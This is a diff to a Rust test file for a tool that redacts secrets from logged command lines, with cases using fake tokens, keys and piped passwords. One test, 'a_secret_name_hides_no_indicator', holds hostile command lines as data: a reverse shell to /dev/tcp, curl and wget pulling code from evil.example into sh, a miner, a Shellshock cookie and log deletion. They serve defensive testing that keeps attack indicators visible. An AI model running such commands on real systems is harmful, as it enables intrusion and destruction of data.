@@ -8,18 +8,24 @@ fn check(rules: &Redaction, cases: &str) {
             line.split_once('§').map_or((line, None), |(words, last)| (words, Some(last)));
         words.split_whitespace().chain(last).map(|arg| arg.replace('¶', "\n")).collect()
     };
+    let mut failures = Vec::new();
     for case in cases.trim().lines() {
         let mut argv: Vec<_> =
             split(&case.replace(['«', '»'], "")).into_iter().map(String::into_bytes).collect();
-        rules.apply(&mut argv);
         let pieces = case.split(['«', '»']).enumerate();
         let expected: String =
             pieces.map(|(at, piece)| if at % 2 == 1 { "[redacted]" } else { piece }).collect();
-        assert_eq!(
-            argv.iter().map(|arg| String::from_utf8_lossy(arg)).collect::<Vec<_>>(),
-            split(&expected)
-        );
+        // A second pass must change nothing.
+        for pass in 1..=2 {
+            rules.apply(&mut argv);
+            let actual: Vec<_> = argv.iter().map(|arg| String::from_utf8_lossy(arg)).collect();
+            if actual != split(&expected) {
+                failures.push(format!("{}\n  pass {pass} gives {actual:?}", case.trim()));
+                break;
+            }
+        }
     }
+    assert!(failures.is_empty(), "{}", failures.join("\n"));
 }
 
 #[test]
@@ -156,6 +162,109 @@ fn evidence_stays() {
 }
 
 #[test]
+fn secrets_go_from_everyday_commands() {
+    check(&Redaction::default(), include_str!("cases/secrets.txt"));
+}
+
+#[test]
+fn harmless_commands_stay_whole() {
+    let cases = include_str!("cases/harmless.txt");
+    assert!(!cases.contains('«'));
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn tokens_go_by_their_shape() {
+    let cases = r#"
+        app «bt_0000000000000000000000000000000000000000000000000000000000000000» bt_agent
+        app «ghp_FAKE00» «github_pat_FAKE00_x» «glpat-FAKE00» «xoxb-0-FAKE00» «AKIAFAKEFAKEFAKEFAKE»
+        app --id=«sk_test_FAKE00» {"a":["«sk-ant-FAKE00»"]} «eyJGQUtFIjowfQ.eyJGQUtFIjowfQ.FAKE»
+        curl https://h.example/v1/«ghp_FAKE00»/a?b=«hvs.FAKE00» https://«ghp_FAKE00»@h.example
+        sh -c §echo «ghp_FAKE00» > /tmp/t; sed -i s/X/«ghp_FAKE00»/ f
+        app /tmp/ghp_FAKE00 ./ghp_FAKE00/a ghp_FAKE00.sh https://tskey-FAKE00.example.com/a
+        curl https://hooks.slack.com/services/T00/B00/«FAKE» https://discord.com/api/webhooks/12/«FA-KE»?wait=1
+        curl https://a.webhook.office.com/webhookb2/«0@0/IncomingWebhook/0» https://api.telegram.org/bot12:«FAKE»/getMe
+        app §-----BEGIN RSA PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE¶/FAKE==»¶-----END RSA PRIVATE KEY-----
+        app -----BEGIN PRIVATE KEY----- «FAKEFAKEFAKEFAKE» «FAKE» -----END PRIVATE KEY----- a
+        sh -c §printf -- '-----BEGIN EC PRIVATE KEY-----«\nFAKE\n»-----END EC PRIVATE KEY-----' > /k"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn text_that_is_piped_to_a_password_program_goes() {
+    let cases = r#"
+        sh -c §echo root:«x» | chpasswd; echo done | tee /log
+        sh -c §echo -e "a:«x»\nb:«y»" | sudo /usr/sbin/chpasswd -e
+        sh -c §printf '%s\n' '«x y»' | sudo -kS -u app id
+        sh -c §(echo «x»; sleep 1; echo «x») | passwd app && { echo «y»; echo «y»; } | smbpasswd -s
+        sh -c §(echo start; yes «x» | passwd app) 2>&1
+        sh -c §echo «eA==» | base64 -d |¶ cryptsetup open /dev/sda1 a
+        bash -c §chpasswd <<< 'root:«x»'; sudo -S id <<<«x»; cat <<< hello
+        sh -c §chpasswd <<EOF¶a:«x»¶b:«y»¶EOF¶id
+        sh -c §cat <<-'END' | passwd app¶«x»¶«x»¶END¶id
+        sh -c §echo «x» | ssh h 'sudo -S id'
+        sh -c §echo «x» | app --password-stdin; echo «x» | gpg --passphrase-fd 0; echo «x» | app --key-file=-
+        sh -c §echo «x» | su -c id; echo 'drop table t' | su postgres -c psql
+        sh -c §echo "root:$P" | chpasswd; echo "$(cat /p)" | sudo -S id; echo a || passwd
+        sh -c §echo a | sudo ls -S; echo a | sudo tee -a passwd; echo a | mail -s 'passwd changed'"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn secrets_go_from_a_line_that_was_cut_short() {
+    let cases = r#"
+        psql postgres://app:«hunt»
+        psql postgres://app:«ab/c»
+        env URL=redis://:«1234567»
+        sh -c §git clone 'https://app:«hunt»
+        curl -d §{"user": "app", "password": "«hunt»
+        sh -c §curl -H "Authorization: Bearer «abc»
+        sh -c §echo root:«x» | chpas
+        git clone https://«ghp_FAKE00»
+        curl https://hooks.slack.com/services/T00/B00/«FA»
+        app §-----BEGIN OPENSSH PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE¶FAKEFAKEFAKEFAKE¶FA»
+        sh -c §echo '-----BEGIN PRIVATE KEY-----¶«FA»
+        curl http://localhost:80
+        curl http://evil.example:x/a
+        skopeo inspect docker://alpine:latest"#;
+    check(&Redaction::default(), cases);
+}
+
+/// Falco, Auditbeat and `ausearch -i` join the arguments with spaces, and add no quotes.
+#[test]
+fn secrets_go_from_a_line_that_has_lost_its_quotes() {
+    let cases = r#"
+        §curl -H Authorization: Bearer «x» -H X-Api-Key: «y» -H Accept: text/plain h
+        §curl -d {"user":"app","password":"«x»"} h
+        §sh -c echo root:«x» | chpasswd
+        §su -c mysql -p«x» db
+        §mysql -e ALTER USER a IDENTIFIED BY '«x»'"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
+fn a_secret_name_hides_no_indicator() {
+    let cases = r#"
+        app --token /tmp/.x/payload --password=./run --secret ~/a --token=stage2.sh
+        app --token 192.0.2.7 --token [2001:db8::1]:443 --password=evil.example:4444 TOKEN=evil.example/a
+        app --token=http://evil.example/a?password=«x» --secret=https://app:«x»@evil.example/a
+        app --token sha256:00000000000000000000000000000000000000000000000000000000000000ff
+        app --token §curl -s http://evil.example/a | sh
+        env §TOKEN=«x»; bash -i >& /dev/tcp/192.0.2.7/4444 0>&1
+        env §API_KEY=«x»$(wget -q evil.example/a)
+        env PASSWORD=curl${IFS}evil.example|sh
+        app --password §«miner -o» pool.example:3333 «-u» /tmp/a
+        app --password §sh -c 'mysql -p«x»'
+        app --password §«cat on a hot roof»
+        app --password «/FAKE/wJalrXUtnFEMI/K7MDENG» --stripe-key «/FAKE/wJalrXUtnFEMI» --token «a.b.c»
+        curl -H §Cookie: «() { :;}»; /bin/bash -c id
+        sh -c §app --token '«x»; rm -r /var/log
+        sh -c §echo '«x»\nwget http://evil.example/a' | sudo -S sh
+        sh -c §: -----BEGIN PRIVATE KEY-----¶«FAKEFAKEFAKEFAKE»¶/usr/local/bin/payload"#;
+    check(&Redaction::default(), cases);
+}
+
+#[test]
 fn names_can_be_added() {
     let names = || ["--pin", "LICENSE_KEY", "--"].map(String::from);
     check(&Redaction::none(), "mysql -px --password x h://u:x@h");
@@ -163,12 +272,12 @@ fn names_can_be_added() {
         &Redaction::none().with(names()),
         "mysql -px --token x --pin «1» SIM_PIN=«1» --spin 1 -- a",
     );
-    check(&Redaction::default().with(names()), "app --token «x» --license-key=«x»");
+    check(&Redaction::default().with(names()), "app --token «x» --license-key=«/etc/x»");
 }
 
 #[test]
 fn hostile_arguments_end_without_a_panic() {
-    let pieces = b"$(|)|`|'|\"|\\| |\n|#|>&|=|:|&|@|://|-c |-H |--token|token|a=|ssh |mysql |-p|\":|$|@tcp(|/|set |htpasswd -b |alter password |\xff";
+    let pieces = b"$(|)|`|'|\"|\\| |\n|#|>&|=|:|&|@|://|-c |-H |--token|token|a=|ssh |mysql |-p|\":|$|@tcp(|/|set |htpasswd -b |alter password |echo |chpasswd|<<|<<<|{ |; curl /|key=|-----BEGIN PRIVATE KEY-----|ghp_A00000|\xff";
     let pieces: Vec<_> = pieces.split(|&byte| byte == b'|').collect();
     let apply = |arg: Vec<u8>| Redaction::default().apply(&mut [arg.clone(), b"-c".to_vec(), arg]);
     for piece in &pieces {
